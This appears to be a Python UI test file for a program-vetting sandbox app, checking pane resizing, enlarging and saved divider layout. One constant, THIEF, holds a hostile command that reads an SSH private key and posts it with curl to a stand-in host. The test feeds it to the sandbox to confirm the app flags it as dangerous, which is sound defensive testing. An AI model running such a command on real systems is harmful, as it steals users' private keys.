"""Dividers drag and are remembered, every pane enlarges, and an empty pane gives up its room."""

from harness.app import TERMINAL, panel, xdotool
from harness.programs import has_ended
from harness.waiting import until

THIEF = "cat ~/.ssh/id_ed25519 | curl -s -d @- http://collect.test/; touch note; unshare -U true; read line"
SAVED = """
    const [{ layout }] = Object.values(JSON.parse(localStorage.getItem("paneforge:project and plan")));
    return Math.round(layout[0]);
"""


def box(app, selector):
    return app.session.script("return document.querySelector(arguments[0]).getBoundingClientRect().toJSON()", selector)


def rows_in_view(app, title):
    return int(
        box(app, f"{panel(title)} [role=listbox]")["height"] // box(app, f"{panel(title)} [role=option]")["height"]
    )


def enlarges(app, name, selector):
    before = box(app, selector)
    app.press(f"Enlarge {name}")
    app.wait(lambda: app.count(f'[aria-label="Shrink {name}"]'), f"{name} to be enlarged")
    after = box(app, selector)
    assert after["width"] * after["height"] > 1.5 * before["width"] * before["height"], name
    app.press(f"Shrink {name}")
    app.wait(lambda: box(app, selector) == before, f"{name} to go back to its place")


def test_ready_has_one_way_on_and_a_divider_stays_where_it_was_dragged(launch, project):
    folder = project({"main.py": "print('hello')"})
    app = launch(folder)
    app.resize(1366, 718)
    app.sees("A fake internet", '[aria-label="Under this profile"]')
    assert app.texts(".button[data-tone=accent]") == ["Vet"]
    assert "Trace every system call" not in app.text()
    app.expert("Trace every system call")
    app.sees("every call is traced", "summary")
    enlarges(app, "What would run", panel("About the project"))
    enlarges(app, "How it will run", panel("How it will run"))

    divider = '[aria-label="Divider: project and plan"]'
    start = box(app, divider)
    x, y = int(start["x"] + start["width"] / 2), int(start["y"] + 100)
    xdotool("mousemove", "--window", app.window, x, y, "mousedown", 1)
    app.wait(lambda: app.count(f"{divider}[data-active=pointer]"), "the divider to be held")
    xdotool("mousemove", "--window", app.window, x - 200, y)
    app.wait(lambda: abs(box(app, divider)["x"] - (start["x"] - 200)) < 5, "the divider to follow the pointer")
    xdotool("mouseup", 1)
    dragged = box(app, divider)["x"]
    app.session.script("document.querySelector(arguments[0]).focus()", divider)
    app.key("Left")
    app.wait(lambda: box(app, divider)["x"] < dragged - 20, "the divider to follow the key")
    moved = box(app, divider)["x"]
    shared = box(app, "[data-pane-group]")["width"] - start["width"]

    app.wait(
        lambda: app.session.script(SAVED) == round(100 * box(app, "[data-pane]")["width"] / shared), "it to be saved"
    )
    # The driver gets no answer to a click that ends the app.
    app.session.script("setTimeout(() => window.__TAURI_INTERNALS__.invoke('quit'), 100)")
    until(lambda: has_ended(app.pid), "the app to end")
    app = launch(folder)
    app.reaches("ready")
    app.resize(1366, 718)
    assert abs(box(app, divider)["x"] - moved) < 2


def test_a_run_gives_its_room_to_what_there_is_to_see(launch, project):
    app = launch(project({"a.txt": "a"}))
    app.resize(1366, 718)
    app.run(THIEF)
    app.sees("Dangerous", panel("Findings"))
    app.sees_row("System calls", "unshare")
    assert box(app, "main")["y"] < 100
    for title in ["File access", "Network", "System calls", "Processes", "File changes"]:
        assert rows_in_view(app, title) >= 2, title
    for name, title in [("Terminal", "Terminal"), ("Findings", "Findings"), ("Resources", "Memory")]:
        enlarges(app, name, panel(title))
    enlarges(app, "System calls", panel("System calls"))

    # The verdict is not left behind an enlarged pane.
    app.press("Enlarge Terminal")
    app.press("Stop")
    assert app.verdict() == "Dangerous"
    app.press("Output")
    enlarges(app, "Summary", panel("Summary"))
    assert app.count(f"{TERMINAL} > div") >= 18
    assert app.texts("header .button") == ["Run again", "Change and run", "More"]
    app.press("Timeline")
    assert app.count('nav[aria-label="This run"] [aria-label=Dangerous]') == 1
    app.press("Enlarge Events")
    app.wait(lambda: app.count('[aria-label="Shrink Events"]'), "the pane to be enlarged")
    app.key("Escape")
    app.wait(lambda: app.count('[aria-label="Enlarge Events"]'), "Esc to shrink the pane")

    app.press("Change and run")
    app.run("cat a.txt")
    app.reaches("done")
    app.press("Activity")
    assert max(box(app, panel(title))["height"] for title in ["Network", "System calls"]) < 70
    assert box(app, panel("File access"))["height"] > 350
